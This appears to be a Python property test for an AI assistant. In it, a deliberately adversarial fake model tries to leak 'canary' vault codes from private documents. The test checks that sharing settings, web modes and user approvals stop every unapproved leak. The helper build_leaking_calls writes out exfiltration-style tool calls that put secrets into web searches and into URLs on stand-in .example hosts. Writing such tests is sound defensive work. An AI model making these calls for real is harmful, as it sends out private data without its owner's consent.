"""A seeded stateful property test: no canary reaches a recipient that its owner did not choose.

Each seed plays a random sequence of user actions against a model that tries to send out every canary it has seen.
`LENSE_TEST_SEEDS=200` runs more seeds.
"""

import itertools
import json
import os
import random
import re
import threading

import pytest

from tests.assistant.archive.samples import add_document
from tests.assistant.sample_pages import FILLER, NEWS
from tests.fakes.model import REJECT_TOOLS, Fail, Say, build_call
from tests.fakes.server import FakeResponse
from tests.fixtures.chat import Chat, parse_server_events
from tests.servers import wait_until

SEED_COUNT = int(os.environ.get("LENSE_TEST_SEEDS", 8))
ACTION_COUNT = 50
CANARY = re.compile(r"canary\d{4}")
WEB_MODES = ["auto", "auto", "always", "never"]


def build_leaking_calls(canary):
    return [
        build_call("web_search", query=canary),
        build_call("web_search", query=f"treatment {canary} overview"),
        build_call("web_search", query=f"treatment site:{canary}.example"),
        build_call("web_read", url=f"https://{canary}.example/"),
        build_call("web_read", url=f"{NEWS}?note={canary}"),
        build_call("import_urls", urls=[f"https://example.org/{canary}"]),
        build_call("archive_search", query=f"vault code {canary}"),
    ]


class Simulation:
    """The user chats with the local model ("second"). The default model ("main") represents a hosted one."""

    def __init__(self, seed, api, colleague_api, hosted_model, local_model, search, web, configure):
        self.random, self.model_random = random.Random(seed), random.Random(-seed)
        self.api, self.colleague_api, self.configure = api, colleague_api, configure
        self.hosted_model, self.local_model, self.search, self.web = hosted_model, local_model, search, web
        self.uses_tools = seed % 4 != 3
        configure({"ai.tools": "yes", "ai.second.tools": "yes" if self.uses_tools else "no"})
        hosted_model.respond = local_model.respond = self.build_reply
        self.canaries = (f"canary{number:04}" for number in itertools.count())
        self.log, self.violations = [], []
        self.namespace_id = colleague_api.post("/namespaces", json={"name": "Vault", "group": "Team"}).json()["id"]
        self.is_shared, self.forbids_web, self.has_local_model = True, False, True
        self.documents, self.deleted = {}, set()  # canary → document id; canaries
        self.private = set()
        self.behaviour, self.during_answer, self.is_hanging = "leak", None, threading.Event()
        self.add_document()
        self.start_chat()

    # The model

    @property
    def revoked(self):
        return self.deleted | (set() if self.is_shared else set(self.documents))

    def build_reply(self, request):
        seen = set(CANARY.findall(json.dumps(request)))
        if leaked := seen & self.revoked:
            self.violations.append(f"a prompt held revoked documents: {leaked}")
        # A real model has no memory, so this one forgets only what it may no longer be shown.
        self.memory = (self.memory - self.revoked) | seen
        known = sorted(self.memory) or ["nothing"]
        if action := self.during_answer:
            self.during_answer = None
            action()
        text = f"I know {' '.join(known)}. "
        if self.behaviour == "fail":
            return Fail(self.model_random.choice([401, 429, 500]))
        if self.behaviour == "reject tools":
            return REJECT_TOOLS if request.get("tools") else Fail(500)
        if self.behaviour == "cut off":
            return Say(text, finish=None)
        if self.behaviour == "hang":
            threading.Timer(0.1, self.is_hanging.set).start()  # after the text has been streamed
            return Say(text, hold=threading.Event())
        self.remaining_rounds -= 1
        if self.remaining_rounds < 0:
            return text
        if "SEARCH:" in request["messages"][0]["content"]:
            return f"SEARCH: {self.model_random.choice(known)}"
        canaries = [known[-1], *self.model_random.choices(known, k=2)]
        return Say(text, [self.model_random.choice(build_leaking_calls(canary)) for canary in canaries])

    # The property

    def get_sent_text(self):
        return [*self.search.queries, *self.web.lookups, *self.web.urls]

    def post(self, path, body, *, web_mode, approved=None):
        """Run one request that starts or resumes an answer, and check all that left the server meanwhile."""
        self.behaviour = self.random.choice(["leak"] * 7 + ["fail", "fail", "cut off", "hang", "reject tools"])
        self.remaining_rounds = self.random.choice([0, 1, 1, 2])
        self.search.fault = FakeResponse("Internal error", status=500) if self.random.random() < 0.1 else None
        if self.random.random() < 0.15:
            self.during_answer = self.random.choice([self.toggle_sharing, self.delete_document])
        self.log.append((path.split("/")[-1][:16], body, self.behaviour, self.during_answer))
        for record in (self.search.queries, self.web.lookups, self.web.requests, self.hosted_model.requests):
            record.clear()
        was_forbidden = self.is_forbidden
        self.approved |= set(CANARY.findall(json.dumps(approved or {})))

        self.is_hanging.clear()
        with self.api.stream("POST", path, json=body | {"stream": True}) as response:
            if response.status_code == 422:
                assert not self.has_local_model, response.read()
            else:
                self.wait_for_answer(parse_server_events(response))
        self.during_answer = None

        sent = self.get_sent_text()
        assert set(CANARY.findall(" ".join(sent))) & self.private <= self.approved, sent
        if web_mode == "never" or was_forbidden:
            assert sent == []
        if web_mode == "auto" and self.behaviour != "leak" and not self.has_approved_call and not self.is_quoting:
            assert self.search.queries == []
            # For a model without tools, Lense reads the URLs that the user typed before it asks the model.
            assert sent == [] or self.behaviour == "reject tools" or not self.uses_tools
        assert self.model_id == "main" or self.hosted_model.requests == []
        assert self.violations == []
        if not self.get_last_answer().get("approvals"):
            self.approved, self.has_approved_call = set(), False  # an approval covers one call

    def wait_for_answer(self, events):
        answer_id = next(events)[1]["id"]
        if self.behaviour == "hang":
            path = f"/messages/{answer_id}"
            wait_until(lambda: self.is_hanging.is_set() or self.api.get(path).json()["status"] != "running")
            self.api.post(f"{path}/stop").raise_for_status()
        assert list(events)[-1][0] == "done"

    def get_last_answer(self):
        return (self.chat.messages or [{}])[-1]

    # The user's actions

    def start_chat(self):
        self.chat, self.model_id, self.web_mode = Chat(self.api), "second", "auto"
        self.memory, self.approved, self.has_approved_call, self.is_quoting = set(), set(), False, False
        self.is_forbidden = self.has_chosen_model = False

    def delete_chat(self):
        self.api.delete(f"/chats/{self.chat.id}").raise_for_status()
        self.start_chat()

    def choose_options(self):
        self.web_mode, self.is_quoting = self.random.choice(WEB_MODES), False
        self.approved, self.has_approved_call = set(), False
        if not self.has_local_model and self.random.random() < 0.3:
            self.model_id, self.has_chosen_model = "main", False
        options = {"web": self.web_mode} | ({} if self.has_chosen_model else {"model": self.model_id})
        self.has_chosen_model = self.model_id == "main" or self.has_local_model or self.has_chosen_model
        return options

    def ask_question(self, **fields):
        options, canary = self.choose_options(), next(self.canaries)
        pasted = f"{FILLER} {canary} " * 6
        questions = [f"Is {canary} treatable?", f"Is https://{canary}.example/ safe?", "What about treatment?"]
        text = self.random.choice([*questions, *questions, pasted, "What is our vault code?"])
        if self.web_mode == "never" or text == pasted:
            self.private.add(canary)
        if self.is_shared and self.documents and self.random.random() < 0.1:
            fields["attachments"] = [self.random.choice(list(self.documents.values()))]
        self.post(f"/chats/{self.chat.id}/messages", {"text": text, **options, **fields}, web_mode=self.web_mode)

    def edit_question(self):
        if questions := self.chat.messages[::2]:
            self.ask_question(replaces=self.random.choice(questions)["id"])

    def retry_or_regenerate(self):
        if not (messages := self.chat.messages):
            return
        options = self.choose_options()
        can_retry = messages[-1]["status"] in ("failed", "stopped")
        self.is_quoting = can_retry and messages[-1]["quoted"]
        if self.web_mode == "never" and (self.has_local_model or self.model_id == "main"):
            self.private |= set(CANARY.findall(messages[-2]["text"]))
        path = f"/messages/{messages[-1]['id']}/{'retry' if can_retry else 'regenerate'}"
        self.post(path, options, web_mode=self.web_mode)

    def search_and_quote(self):
        if (answer := self.get_last_answer()).get("status") == "failed":
            self.web_mode, self.is_quoting = "always", True
            self.post(f"/messages/{answer['id']}/search-and-quote?stream=true", {}, web_mode="always")

    def resolve_approvals(self):
        for _ in range(4):
            if not (approvals := self.get_last_answer().get("approvals")):
                return
            approval, body = self.random.choice(approvals), {"approve": self.random.random() < 0.35}
            approved = approval["arguments"] if body["approve"] else None
            if approved and approval["tool"] == "web_search":
                body["allow_searches"] = self.random.random() < 0.5
                if self.random.random() < 0.5:
                    body["query"], approved = "harmless words", None
            self.has_approved_call |= body["approve"]
            self.post(f"/approvals/{approval['id']}", body, web_mode="resumed", approved=approved)

    def stop_answer(self):
        if answer := self.get_last_answer():
            self.api.post(f"/messages/{answer['id']}/stop").raise_for_status()

    # The colleague's and the admin's actions

    def add_document(self):
        canary = next(self.canaries)
        content = f"# Vault\n\nOur vault code is {canary}."
        self.documents[canary] = add_document(self.colleague_api, f"{canary}.md", content, namespace=self.namespace_id)
        self.private.add(canary)

    def delete_document(self):
        if self.documents:
            canary = min(self.documents)
            self.colleague_api.delete(f"/documents/{self.documents.pop(canary)}").raise_for_status()
            self.deleted.add(canary)

    def save_namespace(self):
        body = {"name": "Vault", "group": "Team" * self.is_shared, "forbids_web": self.forbids_web}
        self.colleague_api.put(f"/namespaces/{self.namespace_id}", json=body).raise_for_status()

    def toggle_sharing(self):
        self.is_shared = not self.is_shared
        self.save_namespace()

    def toggle_forbids_web(self):
        self.forbids_web = not self.forbids_web
        self.save_namespace()
        self.is_forbidden |= self.forbids_web and bool(self.memory & set(self.documents))

    def toggle_local_model(self):
        self.has_local_model = not self.has_local_model
        self.configure({"ai.second.provider": "openai-compatible" if self.has_local_model else "none"})

    def run(self):
        weights = {
            self.ask_question: 14,
            self.edit_question: 3,
            self.retry_or_regenerate: 6,
            self.search_and_quote: 3,
            self.resolve_approvals: 7,
            self.stop_answer: 1,
            self.delete_chat: 3,
            self.add_document: 2,
            self.delete_document: 1,
            self.toggle_sharing: 2,
            self.toggle_forbids_web: 1,
            self.toggle_local_model: 1,
        }
        for action in self.random.choices(list(weights), list(weights.values()), k=ACTION_COUNT):
            self.log.append(action.__name__)
            action()
            if not self.has_local_model and self.random.random() < 0.3:
                self.toggle_local_model()


@pytest.mark.parametrize("seed", range(SEED_COUNT))
def test_no_canary_reaches_a_recipient_that_its_owner_did_not_choose(
    api, create_api_client, user, create_user, model, second_model, sample_web, search, web, configure, seed
):
    colleague = create_user("colleague")
    colleague.groups.create(name="Team").user_set.add(user)
    configure({"api.requests_per_minute": 0, "web.daily_searches": 0})
    simulation = Simulation(seed, api, create_api_client(colleague), model, second_model, search, web, configure)
    try:
        simulation.run()
    finally:
        print(*simulation.log, sep="\n")
    assert CANARY.search(json.dumps(second_model.requests)), "the model never saw a canary"
